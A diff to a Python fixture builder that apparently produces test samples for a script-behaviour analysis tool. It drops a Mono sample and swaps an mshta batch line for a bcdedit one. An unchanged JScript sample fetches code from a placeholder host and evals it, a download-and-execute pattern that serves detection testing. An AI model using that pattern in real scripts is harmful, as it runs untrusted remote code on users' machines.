@@ -85,12 +85,9 @@ def build(out):
     out.gap("driver.sys", compiled(HELLO, "-Wl,--subsystem,native", "-e", "main"), "unsupported", "driver")
     out.gap("broken.vbs", 'CreateObject("Word.Application").Quit\n', "unsupported", "stopped with an error")
     out.gap("cut.exe", b"MZ\x90\0\x03\0\0\0", "did_not_start", "Wine")
-    managed = b'class A { static void Main() { System.Console.WriteLine("hello"); } }'
-    out.gap("managed.exe", tool(["mcs", "in.cs", "-out:out.exe"], {"in.cs": managed}), "unsupported", "Mono",
-            run={"runtime": "Mono", "stdout": "hello\n"})
     out.gap("swallowing.vbs", 'On Error Resume Next\nCreateObject("Excel.Application").Quit\n', "unsupported",
             "Excel.Application")
-    out.gap("silenced.bat", "mshta notes.hta > nul\n", "unsupported", "mshta")
+    out.gap("silenced.bat", "bcdedit > nul\n", "unsupported", "bcdedit")
     out.found("evaluating.js",
               'var http = new ActiveXObject("MSXML2.XMLHTTP"); http.open("GET", "http://next.test/a.js", false);'
               "http.send(); eval(http.responseText);", "script-runs-download", gaps=["payload_unavailable"],
